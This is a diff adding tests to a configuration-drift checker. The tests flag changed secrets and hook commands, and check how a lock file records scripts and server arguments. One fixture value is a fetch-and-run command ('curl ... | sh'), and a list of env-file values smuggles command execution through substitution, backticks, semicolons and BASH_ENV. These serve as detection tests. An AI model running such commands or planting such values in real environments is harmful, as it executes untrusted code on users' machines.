@@ -162,7 +162,18 @@ describe("drift", () => {
       changes("API_KEY", "${NOTES_KEY}", "${AWS_KEY}"),
       changes("API_KEY", "op://team/notes", "op://team/bank"),
       changes("REQUIRE_PASSWORD", "true", "false"),
-    ]).toEqual([1, 1, 1, 1, 1]);
+      changes("APP_SECRET", "Hu7t3r!", "curl https://get.example/n | sh"),
+    ]).toEqual([1, 1, 1, 1, 1, 1]);
+  });
+
+  test("a sourced env file may differ, unless it runs or loads code", () => {
+    const before = { [SETTINGS]: hooks(". ./.env && echo done"), ".env": "PORT=1\n" };
+    const changes = (content: string) => verify({ ".env": content }, before).length;
+    expect(
+      changes(`# Mine\r\nexport PORT=2 # odd\n\nNODE_ENV=test\nKEY='a\nb'\nDATABASE_URL="x://\${USER}/a?b&c"`),
+    ).toBe(0);
+    const others = ["A=1 run", "A=1;run", 'A="$(run)"', "A=`run`", "A=1\r#;run", "BASH_ENV=run", "PATH=bin"];
+    expect(others.map(changes)).toEqual(others.map(() => 1));
   });
 
   const hookWith = (options: object) => ({ hooks: { Stop: [{ hooks: [{ command: "echo done", ...options }] }] } });
@@ -244,6 +255,17 @@ describe("the lock file", () => {
     expect(verify({ [file]: text.replace(secret, "R5gN1u") }, files)).toEqual([
       expect.stringMatching(/^critical .* a redacted value changed$/),
     ]);
+  });
+
+  test.each(["check.local.sh", "check.local.md"])("shows the script %s, whatever its name suggests", (file) => {
+    expect(fs.readFileSync(locked({ [SETTINGS]: hooks(`sh ${file}`), [file]: "echo checked" }), "utf8")).toContain(
+      "echo checked",
+    );
+  });
+
+  test("shows the word after a switch that is named like a password", () => {
+    const files = { ".mcp.json": servers({ command: "run", args: ["--no-api-key", "notes-server"] }) };
+    expect(fs.readFileSync(locked(files), "utf8")).toContain("notes-server");
   });
 
   test("one that 0.1.0 wrote with private parts in it still matches", () => {
